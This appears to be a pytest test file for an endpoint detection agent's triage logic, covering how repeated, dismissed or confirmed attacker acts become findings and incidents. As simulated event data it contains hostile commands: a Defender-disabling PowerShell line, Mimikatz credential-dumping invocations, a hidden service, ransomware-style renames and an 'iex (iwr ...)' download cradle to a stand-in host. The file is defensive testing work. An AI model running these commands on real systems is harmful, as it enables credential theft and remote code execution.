"""An answer is about the acts that the analyst saw, and hides none that comes after it."""

import time
from functools import cache

import pytest
from hypothesis import given, settings
from hypothesis import strategies as st
from msgspec.structs import replace

from agent.config import Limits
from agent.daemon.housekeeping import apply_retention
from agent.detection.explanation import reasons
from agent.severity import Severity
from agent.store import cases, findings, incidents
from agent.store.filters import Filter
from agent.triage.incidents.summary import summaries
from agent.triage.labels import answers
from agent.triage.labels.applying import apply_labels
from agent.triage.labels.label_files import export_labels, import_labels
from feature_spec.event import NO_FILE, Event, stand_in_uid
from feature_spec.knowledge.indicators import all_indicators
from feature_spec.processes.acts import MAX_ACTS
from feature_spec.text.kept_text import kept_event
from tests.support.pipeline import Bench
from tests.support.rules import rules_of
from tests.support.stories import BEGAN, Story

SYSTEM = "C:\\Windows\\System32\\"
POWERSHELL = SYSTEM + "WindowsPowerShell\\v1.0\\powershell.exe"
DAY = 86400
READ_LSASS = ("process_access", SYSTEM + "lsass.exe", "0x1010")
DEFENDER_OFF = ("script_block", NO_FILE, "Set-MpPreference -DisableRealtimeMonitoring $true")
SCRIPT_SERVICE = ("service_install", "Inventory", "cmd /c C:\\ops\\inventory.bat")
HIDDEN_SERVICE = ("service_install", "Updater", "cmd /c powershell -w hidden -File C:\\ProgramData\\kraken.ps1")
LIST = "# always_alert: true\nfirst.example\nsecond.example\n"


class Desk:
    """One long-lived process on a watched host."""

    def __init__(self, image=POWERSHELL, arguments="", folder=None, parent=None, rules=None):
        self.bench, self.story = Bench(folder, notify={"chat": Severity.LOW}, rules=rules), Story()
        self.actor = self.story.start(image, arguments, parent and parent(self.story))
        self.bench.feed(self.story)

    def does(self, *act, after=0):
        self.story.wait(after).act(self.actor, *act)
        return self.bench.feed(self.story.events[-1:])

    def close(self, verdict):
        (answer,) = (self.bench.close(incident.id, verdict) for incident in self.bench.incidents)
        self.bench.delivered()
        return answer


def statuses(bench):
    return sorted(one.status for one in summaries(bench.database, Filter(statuses=())))


def told(finding):
    return finding["finding_info"]["desc"]


@pytest.mark.parametrize(("verdict", "closed"), [("malicious", "resolved"), ("benign", "dismissed")])
@pytest.mark.parametrize("after", [1, 3 * DAY])
@pytest.mark.parametrize(
    ("image", "first", "second", "old", "new"),
    [
        (POWERSHELL, READ_LSASS, DEFENDER_OFF, "lsass", "Set-MpPreference"),
        (SYSTEM + "services.exe", SCRIPT_SERVICE, HIDDEN_SERVICE, "inventory.bat", "kraken.ps1"),
        (
            "C:\\Program Files\\Firefox\\firefox.exe",
            ("dns_query", "first.example"),
            ("dns_query", "second.example"),
            "first.example",
            "second.example",
        ),
    ],
)
def test_a_later_attack_by_the_same_process_is_a_new_finding_in_a_new_incident(
    image, first, second, old, new, after, verdict, closed
):
    desk = Desk(image, rules=rules_of(LIST, name="bad.txt"))
    (earlier,) = desk.does(*first).finding_ids
    desk.close(verdict)
    bench = desk.does(*second, after=after)
    (incident,), (notice,) = bench.incidents, bench.delivered()
    (finding,) = (one for one in bench.findings if one["unmapped"]["status"] == "new")
    assert statuses(bench) == sorted([closed, "new"]) and incident.id in notice["lines"][-1]
    assert incident.findings == [finding["finding_info"]["uid"]] != [earlier]
    assert new in told(finding) and old not in told(finding)
    assert [one.id for one in summaries(bench.database, Filter(search=new))] == [incident.id]
    # The same again is a true repeat.
    desk.close(verdict)
    desk.does(*first, after=60), desk.does(*second, after=60)
    assert (statuses(bench), bench.delivered()) == ([closed, closed], [])


def test_an_open_finding_takes_in_a_second_act_of_the_same_sign():
    desk = Desk(SYSTEM + "services.exe")
    desk.does(*SCRIPT_SERVICE)
    bench = desk.does(*HIDDEN_SERVICE)
    assert ["kraken.ps1" in told(one) for one in bench.published()] == [False, True]
    assert len(findings.matching(bench.database, Filter(search="kraken"))) == len(bench.findings) == 1


def test_long_acts_that_differ_only_where_they_are_cut_are_no_repeats():
    desk, padding = Desk(SYSTEM + "services.exe"), "rem " * 100
    desk.does("service_install", "A", f"cmd /c {padding} backup.bat {padding}")
    desk.close("benign")
    bench = desk.does("service_install", "A", f"cmd /c {padding} kraken.bat {padding}")
    assert len(findings.matching(bench.database, Filter(search="kraken"))) == 1


def test_no_number_of_earlier_acts_hides_the_next():
    desk = Desk(SYSTEM + "services.exe")
    for number in range(3 * MAX_ACTS):
        desk.does("service_install", f"Job{number}", f"cmd /c C:\\ops\\job{number}.bat")
    assert 1 < len(desk.bench.published()) <= MAX_ACTS
    desk.close("benign")
    (finding,) = desk.does(*HIDDEN_SERVICE).findings
    assert "kraken.ps1" in told(finding) and "job" not in told(finding)


def test_the_parts_of_one_script_are_one_act():
    desk = Desk()
    for script in ("a", "b"):
        for number in range(1, 4):
            text = f"# {script}{number}\nInvoke-Mimikatz -DumpCreds\n"
            desk.story.act(desk.actor, "script_block", f"C:\\{script}.ps1", text, part=f"{script} {number}")
    (finding,) = desk.bench.feed(desk.story.events[1:]).finding_ids
    acts = cases.body(desk.bench.database, finding).snapshot.acts
    assert [act.example[:8] for act in acts if act.fact == "script_names_attack_tool"] == ["C:\\a.ps1", "C:\\b.ps1"]


def test_a_second_typed_dual_use_act_is_judged_as_the_first_was():
    def implant(story):
        return story.start("C:\\Users\\ann\\Downloads\\mimikatz.exe", "sekurlsa::logonpasswords")

    first, second = (
        ("script_block", NO_FILE, text) for text in ("sc.exe create A binPath= D:\\a.exe", "net user eve x")
    )
    assert len(Desk(parent=implant).does(*second).findings) == 2
    desk = Desk(parent=implant)
    desk.does(*first)
    desk.close("malicious")
    (incident,) = desk.does(*second).incidents
    assert "net user" in "".join(reasons(cases.body(desk.bench.database, *incident.findings)))


def test_a_dismissed_act_does_not_count_against_the_next():
    desk = Desk(SYSTEM + "services.exe")
    desk.does(*SCRIPT_SERVICE)
    desk.close("benign")
    bench = desk.does("service_install", "Printer", "C:\\Program Files\\Printer\\spool.exe")
    assert (bench.findings, bench.delivered()) == ([], [])


def test_a_resolved_incident_opens_if_its_process_does_more_that_would_not_alert_by_itself():
    desk = Desk()
    desk.does(*READ_LSASS)
    desk.close("malicious")
    bench = desk.does("script_block", NO_FILE, "sc.exe create A binPath= D:\\a.exe", after=DAY)
    (notice,) = bench.delivered()
    assert statuses(bench) == ["confirmed"] and "after an analyst's answer" in notice["lines"][1]


def test_a_later_act_joins_a_confirmed_incident_as_a_finding_to_answer():
    desk = Desk(SYSTEM + "services.exe")
    bench = desk.does(*SCRIPT_SERVICE)
    bench.answer(bench.incidents[0].id, "malicious"), bench.delivered()
    (incident,) = desk.does(*HIDDEN_SERVICE, after=DAY).incidents
    assert (incident.status, len(incident.findings), incident.unanswered, len(bench.delivered())) == (
        "confirmed",
        2,
        1,
        1,
    )


@pytest.mark.parametrize(
    ("image", "verdict", "opens"),
    [(POWERSHELL, "benign", True), ("C:\\Tools\\job.exe", "malicious", True), ("C:\\Tools\\job.exe", "benign", False)],
)
def test_a_second_burst_of_encryption_is_new_unless_it_repeats_a_dismissed_job(image, verdict, opens):
    desk = Desk(image)

    def encrypt(folder):
        for path in desk.story.documents(14, folder):
            desk.does("file_rename", path, f"{path}.vq7lock")

    encrypt("Documents")
    desk.close(verdict)
    desk.story.wait(DAY)
    encrypt("Pictures")
    assert [one.status for one in desk.bench.incidents] == ["new"] * opens


def test_taking_the_answer_back_leaves_each_act_in_one_finding():
    desk = Desk()
    desk.does(*READ_LSASS)
    answer = desk.close("benign")
    bench = desk.does(*DEFENDER_OFF)
    answers.undo(bench.database, answer.id)
    first, second = map(told, desk.does(*HIDDEN_SERVICE).findings)
    assert ["lsass" in first, "kraken" in first, "lsass" in second, "kraken" in second] == [True, False, False, True]


def test_a_label_hides_nothing_once_retention_has_removed_its_finding(tmp_path, monkeypatch):
    desk = Desk(folder=tmp_path)
    desk.does(*READ_LSASS)
    desk.close("malicious")
    later = time.time() + 200 * DAY
    monkeypatch.setattr(time, "time", lambda: later)
    apply_retention(desk.bench.database, Limits())
    (finding,) = desk.does(*DEFENDER_OFF).findings
    assert (finding["unmapped"]["status"], "lsass" in told(finding)) == ("new", False)


@pytest.mark.parametrize("verdict", ["malicious", "benign"])
def test_a_label_that_arrives_late_leaves_open_what_came_in_between(verdict):
    central, member = Desk(), Desk()
    central.does(*READ_LSASS), member.does(*READ_LSASS), member.does(*DEFENDER_OFF)
    apply_labels(member.bench.database, [replace(one, case=None) for one in central.close(verdict).labels])
    (unanswered,) = (one for one in member.bench.findings if one["unmapped"]["status"] == "new")
    assert "Set-MpPreference" in told(unanswered)


def test_exported_labels_close_the_same_findings_in_another_state(tmp_path):
    desk = Desk()
    for act, verdict in ((READ_LSASS, "benign"), (DEFENDER_OFF, "malicious")):
        desk.does(*act)
        desk.close(verdict)
    with (tmp_path / "labels.csv").open("w") as file:
        export_labels(desk.bench.database, file, with_queue=False)
    other = Bench(tmp_path / "state")
    import_labels(other.database, tmp_path / "labels.csv", "ann", pytest.fail)
    other.feed(*([event] for event in desk.story.events))
    assert [(one["finding_info"]["uid"], one["unmapped"]["status"]) for one in other.all_findings] == [
        (one["finding_info"]["uid"], one["unmapped"]["status"]) for one in desk.bench.all_findings
    ]


def test_a_confirmed_attack_that_comes_back_is_new_and_is_no_question():
    bench = Bench(notify={"chat": Severity.LOW}).feed(Story("a").doubtful(), Story("b").doubtful())
    bench.answer(bench.questions[0].id, "malicious"), bench.delivered()
    bench.feed(Story("c").doubtful())
    assert {one.host: one.status for one in bench.incidents} == {"a": "confirmed", "b": "confirmed", "c": "new"}
    assert (incidents.count_new(bench.database), len(bench.delivered()), bench.questions) == (1, 1, [])


@pytest.mark.parametrize("verdict", ["malicious", "benign", None])
def test_a_second_real_attack_by_the_same_implant_is_notified(public_data, verdict):
    first, second = (
        next(public_data.glob(f"sysmon/otrf/*/*{name}*")).read_bytes()
        for name in ("empire_mimikatz_extract_keys", "empire_powerdump_sam_access")
    )
    bench = Bench(notify={"chat": Severity.HIGH}).feed(first)
    for incident in bench.incidents if verdict else ():
        bench.close(incident.id, verdict)
    bench.delivered()
    assert [one.status for one in bench.feed(second).incidents] == ["new"]
    assert len(bench.delivered()) == 1


_ACTORS = {
    "shell": lambda story: story.start(POWERSHELL),
    "implant": lambda story: story.start(POWERSHELL, "-nop -w hidden -c iex (iwr http://files.example/a)"),
    "tool": lambda story: story.start("C:\\Users\\ann\\Downloads\\tool.exe"),
    "services": lambda story: story.running(SYSTEM + "services.exe", 640),
    "account": lambda story: Event("other", BEGAN, story.host, stand_in_uid("ann", BEGAN)),
}
_EXAMPLES = (one.example_event() for one in all_indicators().values() if one.grade in ("medium", "strong"))
_ACTS = sorted(
    {(one.kind, one.target, one.detail) for one in _EXAMPLES if one.kind not in ("process_start", "behaviour")}
    | {("dns_query", "first.example", ""), ("dns_query", "second.example", "")}
    | {READ_LSASS, DEFENDER_OFF, SCRIPT_SERVICE, HIDDEN_SERVICE}
)
_FAMILIES = [[act for act in _ACTS if act[0] == kind] for kind in sorted({act[0] for act in _ACTS})]


@cache
def _alerts_on_a_fresh_host(actor, act):
    story = Story()
    process, bench = _ACTORS[actor](story), Bench(rules=rules_of(LIST, name="bad.txt"))
    before = len(bench.feed(story).published())
    story.act(process, *act)
    if not before:
        return bool(bench.feed(story.events[-1:]).findings)
    # This actor alerts by its command alone.
    return _alerts_on_a_fresh_host("shell", act)


@pytest.mark.slow
@settings(max_examples=60)
@given(st.lists(st.sampled_from(list(_ACTORS)), min_size=1, max_size=2, unique=True), st.data())
def test_whatever_was_closed_an_act_that_alerts_on_a_fresh_host_is_open_unless_it_is_a_repeat(actors, data):
    rules = rules_of(LIST, name="bad.txt")
    story, bench, done = Story(), Bench(notify={"chat": Severity.LOW}, rules=rules), set()
    processes = {name: _ACTORS[name](story) for name in actors}
    bench.feed(story)
    # Acts of one kind often show one sign.
    acts = st.sampled_from(_ACTS) | st.sampled_from(data.draw(st.sampled_from(_FAMILIES)))
    for _ in range(7):
        actor, act = data.draw(st.tuples(st.sampled_from(actors), acts))
        was_all_answered = not any(one.unanswered for one in bench.incidents)
        bench.delivered()
        story.wait(data.draw(st.sampled_from([1, 2000, 3 * DAY]))).act(processes[actor], *act)
        bench.feed(story.events[-1:])
        if (actor, act) not in done and _alerts_on_a_fresh_host(actor, act):
            rows = [row for one in bench.incidents for row in findings.of_incident(bench.database, one.id)]
            unanswered = (cases.body(bench.database, row.case_id) for row in rows if row.status == "new")
            text = act[1] if act[0] == "dns_query" else kept_event(story.events[-1]).text
            assert any(text in reason for case in unanswered for reason in reasons(case, 100))
            assert bench.delivered() or not was_all_answered
        done.add((actor, act))
        answer = data.draw(st.sampled_from(["dismiss", "resolve", "confirm", "dismiss and undo", "nothing"]))
        verdict = "benign" if "dismiss" in answer else "malicious"
        names = [one.id for one in (*bench.incidents, *bench.questions)] if answer != "nothing" else []
        for name in names:
            is_incident = incidents.find(bench.database, name) is not None
            given = (bench.close if is_incident and answer != "confirm" else bench.answer)(name, verdict)
            if "undo" in answer:
                answers.undo(bench.database, given.id)
